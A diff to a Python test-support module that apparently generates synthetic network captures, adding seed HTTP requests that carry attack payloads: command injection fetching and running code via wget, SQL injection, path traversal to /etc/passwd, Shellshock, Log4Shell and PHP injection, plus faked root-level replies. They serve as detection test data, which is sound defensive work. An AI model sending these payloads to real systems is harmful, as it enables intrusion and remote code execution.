@@ -25,6 +25,11 @@ from tests.support.wrappings import RECEIVER, SENDER, WRAPPINGS, ether
 
 OUT, BACK = IP(src="10.0.0.1", dst="10.0.0.2"), IP(src="10.0.0.2", dst="10.0.0.1")
 SIX = IPv6(src="2001:db8::a", dst="2001:db8::b")
+PROBES = (
+    b"GET /ping?ip=1%3Bwget+http://10.0.0.9/a;sh${IFS}a&id=1'+or+'1'='1 HTTP/1.1\r\n\r\n",
+    b"GET /a/..%252f../%2e%2e/etc/passwd HTTP/1.1\r\nUser-Agent: () { :; }; id\r\nX: ${jndi:ldap://a/b}\r\n\r\n",
+    b'POST /set HTTP/1.1\r\nContent-Length: 31\r\n\r\n{"name": "$(id)<?php md5(1);?>"}',
+)
 
 
 def file_seeds():
@@ -99,6 +104,8 @@ def _connection(port, *lines):
 
 def _exchanges():
     yield _connection(80, b"GET / HTTP/1.1\r\nAuthorization: Basic eA==\r\n\r\n", b"HTTP/1.1 401 No\r\n\r\n")
+    for request in PROBES:
+        yield _connection(80, request, b"HTTP/1.1 200 OK\r\n\r\nuid=0(root) gid=0(root)\nroot:x:0:0:")
     yield _connection(21, b"PASS x\r\n", b"530 Login incorrect.\r\n")
     yield _connection(22, b"SSH-2.0-a\r\n", b"SSH-2.0-b\r\n", bytes(48), bytes(48))
     yield _connection(23, b"root\r\n", b"Login incorrect\r\nlogin: ")
